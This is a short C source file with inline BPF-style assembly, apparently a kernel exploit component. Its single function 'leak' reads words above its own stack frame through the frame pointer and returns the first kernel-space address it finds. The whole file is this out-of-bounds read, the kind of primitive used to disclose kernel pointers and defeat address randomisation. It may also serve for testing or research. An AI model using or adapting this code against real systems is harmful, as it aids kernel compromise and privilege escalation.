// SPDX-License-Identifier: BSD-2-Clause
/* Returns the first address of the kernel's that lies above its own stack. */
#include <stdint.h>

#define TRY(offset)                                                        \
	__asm__ volatile("%0 = *(u64 *)(r10 + " #offset ")" : "=r"(word)); \
	if (word >> 48 == 0xffff)                                          \
	return word

uint64_t leak(volatile uint32_t *icr)
{
	uint64_t word;

	(void)*icr;
	TRY(0);
	TRY(8);
	TRY(16);
	TRY(24);
	TRY(32);
	TRY(40);
	return 1;
}
